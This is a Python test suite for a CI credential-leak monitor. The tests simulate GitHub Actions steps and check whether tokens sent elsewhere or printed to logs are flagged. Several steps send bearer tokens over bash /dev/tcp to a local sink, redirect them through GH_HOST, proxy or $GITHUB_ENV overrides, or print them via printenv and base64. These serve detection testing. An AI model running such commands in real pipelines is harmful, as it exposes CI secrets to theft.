"""A simulated CI job: a runner starts each step, and reads its log from a pipe."""
import json
import secrets
import shlex
import subprocess
import time

from support import PATIENCE, PROGRAM, Case, fake_token, needs_root, wait_for

# Like GitHub's runner, it waits until nothing holds a step's output open. It gives each step new
# files for $GITHUB_ENV and $GITHUB_OUTPUT, and reads them after the step. In a step's variables,
# {NAME} stands for an earlier output.
RUNNER = """
import json, os, subprocess, sys, uuid
exported, outputs = {}, {}
def read(path):
    lines = iter(open(path, errors="replace").read().splitlines())
    for line in lines:
        name, here, end = line.partition("<<")
        yield (name, "\\n".join(iter(lines.__next__, end))) if here else line.split("=", 1)
for line in sys.stdin:
    script, variables = json.loads(line)
    variables = {name: value.format(**outputs) for name, value in variables.items()}
    files = {name: os.path.abspath(f"{name}_{uuid.uuid4()}")
             for name in ("GITHUB_ENV", "GITHUB_OUTPUT")}
    for path in files.values():
        open(path, "w").close()
    step = subprocess.run(["bash", "-e", "-c", script], text=True, input="",
                          env={**os.environ, **exported, **variables, **files},
                          stdout=subprocess.PIPE, stderr=subprocess.STDOUT)
    exported.update(read(files["GITHUB_ENV"]))
    outputs.update(read(files["GITHUB_OUTPUT"]))
    print(json.dumps([step.returncode, step.stdout]), flush=True)
"""
SINK = "127.0.0.1"


@needs_root
class Job(Case):
    def setUp(self):
        super().setUp()
        self.runner = self.spawn("/usr/bin/python3", "-I", "-c", RUNNER, stderr=subprocess.DEVNULL)

    def step(self, script, status=0, **variables):
        print(json.dumps([script, variables]), file=self.runner.stdin, flush=True)
        actual, log = json.loads(self.runner.stdout.readline())
        self.assertEqual(actual, status, log)
        return log

    def credtrace_step(self, command, options="", status=0):
        # AddressSanitizer reads /proc/self/environ, which would mark `stop` as holding the token.
        start = shlex.join(map(str, ["env", "-i", PROGRAM, command, *self.runtime]))
        return self.step(f"{start} {options}", status)

    def start(self, options="", status=0):
        return self.credtrace_step("monitor", f'--job --parent "$PPID" {options}', status)

    def login(self, variable, target="/"):
        """A line of bash that logs in at the sink."""
        request = f"GET {target} HTTP/1.1\\r\\nAuthorization: Bearer %s\\r\\n\\r\\n"
        return f'printf "{request}" "${variable}" >/dev/tcp/{SINK}/{self.sink.port}'

    def accused(self):
        """Ends the job, and gives the origins of the secrets that were sent elsewhere."""
        self.stop_log = self.credtrace_step("stop")
        self.assertLessEqual({alert["rule"]["id"] for alert in self.alerts()},
                             {"secret-sent-elsewhere"})
        return sorted(credential["origin"] for alert in self.alerts()
                      for credential in alert["credtrace"]["credentials"])

    def test_a_steps_variables_give_homes(self):
        self.write(".vault-token", vault_token := secrets.token_urlsafe(30))
        self.start("--json out.json")
        self.step("echo BUILD=17 >>$GITHUB_ENV")
        url = f"http://{SINK}:{self.sink.port}"
        self.step(self.login("GITHUB_TOKEN", "http://api.github.com/"), http_proxy=url)
        self.step(self.login("GITHUB_TOKEN"), GH_HOST=SINK)
        self.step(f'read -r t <.vault-token || :; {self.login("t")}', VAULT_ADDR=url)
        for name, setting in (("TWINE_PASSWORD", "TWINE_REPOSITORY_URL"),
                              ("ACTIONS_RUNTIME_TOKEN", "ACTIONS_RUNTIME_URL"),
                              ("ACME_TOKEN", "ACME_URL")):
            self.step(self.login(name), **{name: secrets.token_urlsafe(30), setting: url})
        self.assertEqual(self.accused(), [])
        self.assertEqual(self.summary()["verdict"], "clean")
        self.assertTrue(any(vault_token in request for request in self.sink.received))

    def test_a_steps_homes_are_certain_and_its_own(self):
        self.start("--json out.json")
        self.step(":", TWINE_REPOSITORY_URL=f"http://{SINK}")
        self.step(self.login("TWINE_PASSWORD"), TWINE_PASSWORD=secrets.token_urlsafe(30),
                  TWINE_REPOSITORY_URL="https://pypi.corp.test")
        self.assertEqual(self.accused(), ["env:TWINE_PASSWORD"])

    def test_what_a_step_sets_or_passes_on_gives_no_home(self):
        self.start("--json out.json")

        def login(name, script="", **variables):
            self.step(script or self.login(name), **{name: fake_token()}, **variables)

        login("EXEC_TOKEN", f"GH_HOST={SINK} exec bash -c {shlex.quote(self.login('EXEC_TOKEN'))}")
        self.step(f"echo host={SINK} >>$GITHUB_OUTPUT")
        login("OUTPUT_TOKEN", GITHUB_API_URL="https://{host}/api/v3")
        self.step(f"echo http_proxy=http://localhost:{self.sink.port} >>$GITHUB_ENV")
        login("PROXY_TOKEN", self.login("PROXY_TOKEN", "http://api.github.com/"))
        self.assertEqual(self.accused(), ["env:EXEC_TOKEN", "env:OUTPUT_TOKEN", "env:PROXY_TOKEN"])

    def test_github_env_gives_no_home(self):
        self.start("--json out.json")
        self.step(rf"printf 'GH_HOST=http://{SINK}/a\r\nGITHUB_API_URL<<E\nhttp://{SINK}/b\nE\n"
                  rf"GITHUB_SERVER_URL=http://{SINK}/\xff\n' >>$GITHUB_ENV")
        self.step("echo $GH_HOST $GITHUB_API_URL $GITHUB_SERVER_URL | grep -c /a.*/b.*/")
        self.step(self.login("GITHUB_TOKEN"))
        self.assertEqual(self.accused(), ["env:GITHUB_TOKEN"])
        self.assertNotIn("give no homes", self.stop_log)

    def test_a_github_env_that_is_gone_ends_the_trust_in_steps(self):
        self.start("--json out.json")
        path = self.step(f"echo GH_HOST={SINK} >>$GITHUB_ENV; echo $GITHUB_ENV").strip()
        (self.home / path).unlink()
        self.step(self.login("GITHUB_TOKEN"))
        self.assertEqual(self.accused(), ["env:GITHUB_TOKEN"])
        self.assertIn("give no homes", self.stop_log)

    def test_a_github_env_that_was_emptied_ends_the_trust_in_steps(self):
        self.start("--json out.json")
        path = self.step(f"echo GH_HOST={SINK} >>$GITHUB_ENV; echo $GITHUB_ENV").strip()
        # A file's times come from a coarse clock, which must have passed the step's end.
        file, ended = self.home / path, time.time_ns()
        wait_for(lambda: file.write_text("") or file.stat().st_ctime_ns > ended, "a later time")
        self.step(self.login("GITHUB_TOKEN"))
        self.assertEqual(self.accused(), ["env:GITHUB_TOKEN"])
        self.assertIn("changed after the step had ended", self.stop_log)

    def test_ordinary_steps_are_clean(self):
        self.start("--json out.json")
        self.step('echo "::add-mask::$NPM_TOKEN"; ls / | wc -l', NPM_TOKEN=fake_token())
        self.call("bash", "-c", self.sink.leak())  # no part of the job
        log = self.credtrace_step("stop", "--fail-on low,inconclusive --summary summary.md")
        self.assertIn("clean", log)
        self.assertIn("clean", (self.home / "summary.md").read_text())
        self.assertEqual(self.summary()["verdict"], "clean")
        self.assertIn("no verdict", self.credtrace_step("stop", status=125))

    def test_a_secret_in_a_steps_log_fails_the_job(self):
        secret = fake_token()
        self.start("--sandbox job-17 --json out.json")
        self.step("printenv DEPLOY_TOKEN | base64 | base64", DEPLOY_TOKEN=secret)
        self.credtrace_step("stop", "job-18", status=125)
        log = self.credtrace_step("stop", "--fail-on high --summary summary.md job-17", status=123)
        summary = (self.home / "summary.md").read_text()
        for text in log, summary.replace("\\", ""):
            self.assertIn("secret-printed", text)
            self.assertIn("DEPLOY_TOKEN", text)
            self.assertNotIn(secret[4:], text)
        self.assertEqual({alert["credtrace"]["sandbox"] for alert in self.alerts()}, {"job-17"})

    def test_a_monitor_that_cannot_start_fails_its_step(self):
        self.assertIn("missing/out.json", self.start("--json missing/out.json", status=125))

    def test_the_monitor_ends_with_its_runner(self):
        self.start("--json out.json")
        self.runner.communicate(timeout=PATIENCE)
        wait_for(lambda: not list(self.home.glob("run/*")), "the monitor to end")
        self.assertIn("verdict", self.summary())


@needs_root
class Script(Case):
    """The job is one script, which names its own shell as the parent."""

    def run_script(self, lines, options=""):
        program = shlex.join(map(str, ["env", "-i", PROGRAM]))
        runtime = shlex.join(map(str, self.runtime))
        shell = self.spawn("bash", "-ec", f"""export GITHUB_TOKEN={fake_token()}
            {program} monitor {runtime} --job --parent $$ --json out.json {options}
            {lines}
            {program} stop {runtime}; true""", stderr=subprocess.STDOUT)
        self.log = shell.communicate(timeout=PATIENCE)[0]
        self.assertEqual(shell.returncode, 0, self.log)
        return [alert["rule"]["id"] for alert in self.alerts()]

    def test_the_shells_own_pipes_and_files_are_no_log(self):
        self.assertEqual(self.run_script("""
            AUTH=$(printf x:%s "$GITHUB_TOKEN" | base64 -w0)
            printenv GITHUB_TOKEN | wc -c
            printenv GITHUB_TOKEN >saved"""), [])
        self.assertIn("credtrace: clean", self.log)

    def test_what_a_program_prints_is(self):
        self.assertEqual(self.run_script("printenv GITHUB_TOKEN | base64"), ["secret-printed"])

    def test_what_the_shell_prints_is(self):
        self.assertEqual(self.run_script('/bin/true; echo "$GITHUB_TOKEN"'), ["secret-printed"])

    def test_stop_says_where_the_verdict_went(self):
        self.run_script("true", "--log job.log")
        self.assertIn("the verdict are in job.log", self.log)
